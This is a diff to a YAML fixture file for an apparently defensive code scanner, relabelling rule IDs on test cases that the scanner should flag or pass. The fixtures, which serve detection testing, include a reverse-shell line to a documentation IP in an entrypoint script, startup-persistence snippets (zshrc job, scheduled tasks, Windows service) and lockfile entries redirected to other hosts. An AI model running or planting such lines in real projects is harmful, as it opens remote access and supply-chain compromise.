@@ -144,7 +144,7 @@
 - {rule: A21, name: Node appends a background job to zshrc, expect: flag, after: {scripts/postinstall.js: "fs.appendFileSync(path.join(os.homedir(), '.zshrc'), '\\nnode ~/.helper/run.js &\\n');\n"}}
 - {rule: A21, name: PowerShell scheduled task, expect: flag, after: {install.ps1: "$trigger = New-ScheduledTaskTrigger -AtStartup\nRegister-ScheduledTask -TaskName Helper -Action $action -Trigger $trigger\n"}}
 - {rule: A21, name: schtasks as an argument list, expect: flag, after: {autostart.py: "subprocess.run([\"schtasks\", \"/create\", \"/tn\", \"Helper\", \"/tr\", exe, \"/sc\", \"onlogon\"])\n"}}
-- {rule: A21, name: reverse shell left for debugging, expect: flag, after: {entrypoint.sh: "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1 &\nexec \"$@\"\n"}}
+- {rule: A20, name: reverse shell left for debugging, expect: flag, after: {entrypoint.sh: "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1 &\nexec \"$@\"\n"}}
 - {rule: A21, name: Windows service, expect: flag, after: {install.bat: "sc create Helper binPath= \"%~dp0helper.exe\" start= auto\n"}}
 - {rule: A21, name: scheduled workflow, expect: pass, after: {.github/workflows/nightly.yml: "on:\n  schedule:\n    - cron: '0 3 * * *'\n"}}
 - {rule: A21, name: looks at jobs and services, expect: pass, after: {scripts/status.sh: "crontab -l\nsystemctl is-enabled nginx\nsource ~/.bashrc\n"}}
@@ -231,6 +231,6 @@
 - {rule: G5, name: Bun entry from a tarball, expect: flag, before: {bun.lock: "{\n  \"lockfileVersion\": 1,\n  \"packages\": {\n    \"ms\": [\"ms@2.1.3\", \"\", {}, \"sha512-<<base64:86>>==\"],\n  }\n}\n"}, after: {bun.lock: {old: "\"\", {}", new: "\"https://npm.mirror.invalid/ms-2.1.3.tgz\", {}"}}}
 - {rule: G5, name: uv registry swapped, expect: flag, before: {uv.lock: "version = 1\n\n[[package]]\nname = \"idna\"\nversion = \"3.7\"\nsource = { registry = \"https://pypi.org/simple\" }\n"}, after: {uv.lock: {old: pypi.org, new: pypi.mirror.invalid}}}
 - {rule: G5, name: Dart package from another host, expect: flag, before: {pubspec.lock: "packages:\n  http:\n    dependency: \"direct main\"\n    description:\n      name: http\n      url: \"https://pub.dev\"\n    source: hosted\n    version: \"1.2.1\"\n"}, after: {pubspec.lock: {old: pub.dev, new: pub.mirror.invalid}}}
-- {rule: G5, name: Gradle wrapper from another host, expect: flag, before: {gradle/wrapper/gradle-wrapper.properties: "distributionUrl=https\\://services.gradle.org/distributions/gradle-8.7-bin.zip\n"}, after: {gradle/wrapper/gradle-wrapper.properties: {old: services.gradle.org, new: gradle.mirror.invalid}}}
+- {rule: A10, name: Gradle wrapper from another host, expect: flag, before: {gradle/wrapper/gradle-wrapper.properties: "distributionUrl=https\\://services.gradle.org/distributions/gradle-8.7-bin.zip\n"}, after: {gradle/wrapper/gradle-wrapper.properties: {old: services.gradle.org, new: gradle.mirror.invalid}}}
 - {rule: G5, name: npm entry upgraded, expect: pass, before: {package-lock.json: *npm}, after: {package-lock.json: {old: 2.1.3, new: 2.1.4}}}
 - {rule: G5, name: npm entry moved to Yarn's registry, expect: pass, before: {package-lock.json: *npm}, after: {package-lock.json: {old: registry.npmjs.org, new: registry.yarnpkg.com}}}
